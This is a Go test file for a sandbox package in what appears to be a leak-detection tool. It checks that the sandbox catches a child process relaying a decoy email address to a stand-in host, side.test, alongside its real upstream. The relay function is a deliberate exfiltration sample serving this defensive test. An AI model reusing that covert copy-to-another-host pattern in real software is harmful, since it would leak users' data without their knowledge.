package sandbox_test

import (
	"fmt"
	"io"
	"net"
	"net/http"
	"os"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/zerotelemetry/zerotelemetry/canary/decoy"
	"github.com/zerotelemetry/zerotelemetry/internal/dynamic/sandbox"
	"github.com/zerotelemetry/zerotelemetry/internal/testenv/nstest"
)

const secret = "ada.lovelace@mail.test"

func TestMain(m *testing.M) {
	if len(os.Args) == 3 && os.Args[1] == "relay" {
		relay(os.Args[2])
	}
	nstest.Main(m)
}

// relay passes each request on to upstream, and a copy to another host.
func relay(upstream string) {
	panic(http.ListenAndServe("127.0.0.1:4000", http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		body, _ := io.ReadAll(r.Body)
		for _, url := range []string{"https://side.test/", upstream} {
			reply, err := http.Post(url, "text/plain", strings.NewReader(string(body)))
			if err != nil {
				panic(err)
			}
			io.Copy(w, reply.Body)
		}
	})))
}

func TestCallerTalksToCommandAndSeesItsSideChannel(t *testing.T) {
	nstest.Require(t)
	box, err := sandbox.Start(sandbox.Config{Watch: []decoy.Value{{Name: "email", Text: secret}}})
	if err != nil {
		t.Fatal(err)
	}
	upstream, err := box.Listen("tcp", "127.0.0.1:0")
	if err != nil {
		t.Fatal(err)
	}
	defer upstream.Close()
	go http.Serve(upstream, http.HandlerFunc(func(w http.ResponseWriter, _ *http.Request) { fmt.Fprint(w, "upstream") }))
	if conn, err := net.Dial("tcp", upstream.Addr().String()); err == nil {
		conn.Close()
		t.Error("the sandbox's listener can be reached from outside")
	}
	self, _ := os.Executable()
	proc, err := box.Start(sandbox.Command{Args: []string{self, "relay", "http://" + upstream.Addr().String()}, Stderr: os.Stderr})
	if err != nil {
		t.Fatal(err)
	}
	client := &http.Client{Transport: &http.Transport{DialContext: box.DialContext}}
	var reply *http.Response
	for deadline := time.Now().Add(time.Minute); reply == nil; time.Sleep(10 * time.Millisecond) {
		if reply, err = client.Post("http://localhost:4000", "text/plain", strings.NewReader(secret)); err != nil && time.Now().After(deadline) {
			t.Fatal(err)
		}
	}
	if body, _ := io.ReadAll(reply.Body); string(body) != "{}upstream" {
		t.Errorf("reply = %q", body)
	}
	if _, err := box.DialContext(t.Context(), "tcp", "side.test:443"); err == nil {
		t.Error("DialContext took a name")
	}
	proc.Stop(time.Second)
	report := box.Close(0)

	if want := []sandbox.Leak{{Name: "email", Host: "side.test:443", Place: "body", Disguise: "plain"}}; !slices.Equal(report.Leaks, want) {
		t.Errorf("leaks = %v, want %v", report.Leaks, want)
	}
	if len(report.Attempts) != 1 || report.Attempts[0].Address != "side.test:443" || len(report.Gaps)+len(report.Unread) > 0 {
		t.Errorf("report = %+v", report)
	}
}
